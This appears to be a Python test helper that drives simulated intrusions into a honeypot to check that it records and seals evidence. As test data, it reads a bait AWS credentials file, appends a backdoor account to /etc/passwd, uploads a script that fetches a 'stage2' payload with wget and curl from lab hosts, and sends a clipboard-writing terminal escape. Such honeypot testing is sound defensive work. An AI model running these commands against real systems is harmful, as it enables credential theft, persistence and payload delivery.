"""Visits that between them leave most kinds of evidence."""

import io
import re

from .mcp import Mcp

BAIT = {
    "path": "/root/.aws/credentials",
    "content": "[default]\naws_access_key_id = AKIAEXAMPLE\n",
    "alertOnRead": True,
}
SPEC = {"ssh": {"logins": [{"user": "*", "password": "wrong", "action": "Refuse"}, {"user": "*", "password": "*"}]}}
SPEC |= {"mcp": {}, "sandbox": {"files": [BAIT]}}
SCRIPT = b"#!/bin/sh\nwget -q -t1 http://files.lab.test/stage2\ncurl -s http://10.200.0.9:8080/a\necho done\n"


def execute(client, command, piped=b""):
    stdin, stdout, _ = client.exec_command(command, timeout=90)
    stdin.write(piped)
    stdin.channel.shutdown_write()
    output = stdout.read()
    stdout.channel.recv_exit_status()
    return output


class Terminal:
    """A login shell in a terminal."""

    def __init__(self, client, term="xterm-256color", columns=100, rows=24):
        self.channel = client.invoke_shell(term, columns, rows)
        self.channel.settimeout(90)
        self.prompt()

    def prompt(self):
        seen = b""
        while not re.search(rb"\S+@\S+:.*[#$] (\x1b\[K)?$", seen):
            data = self.channel.recv(65536)
            assert data, f"the shell ended after {seen!r}"
            seen += data
        return seen

    def enter(self, line):
        self.channel.sendall(line + "\r")
        while self.channel.recv(1) not in (b"\n", b""):
            pass
        return self.prompt()

    def leave(self):
        self.channel.sendall("exit\r")
        self.channel.recv_exit_status()


def varied(hp):
    """Visits a Honeypot of `SPEC` in four ways, and returns the sealed sessions by name."""
    hp.ssh("true", user="oracle", password="wrong", check=False)
    with hp.paramiko() as client:
        execute(client, "echo out-$((6*7)); echo err >&2; exit 3")
        execute(client, "sh", b"echo piped-script\n")
        execute(
            client, f"cat {BAIT['path']}; echo 'nobody2:x:9:9::/:/bin/sh' >>/etc/passwd; printf '\\377' >/tmp/$'\\377'"
        )
    with hp.paramiko(user="admin", source="10.200.0.3") as client:
        terminal = Terminal(client)
        terminal.enter("echo tyqe\x7f\x7fped-here")
        terminal.enter(r"printf '\e[31mred\e[m \e]52;c;aGk=\a\e]0;title\a\e[6nplain\n'")
        terminal.leave()
    with hp.paramiko(user="deploy") as client:
        with client.open_sftp() as sftp:
            sftp.putfo(io.BytesIO(SCRIPT), "/tmp/setup.sh")
        execute(client, "sh /tmp/setup.sh; rm /tmp/setup.sh")
    agent = Mcp(hp).initialize()
    agent.call("echo by-agent | tee /tmp/note")
    agent.close()
    words = {"exec": "nobody2", "terminal": "typed-here", "upload": "setup.sh", "mcp": "by-agent"}
    return {name: hp.evidence.sealed(word) for name, word in words.items()}
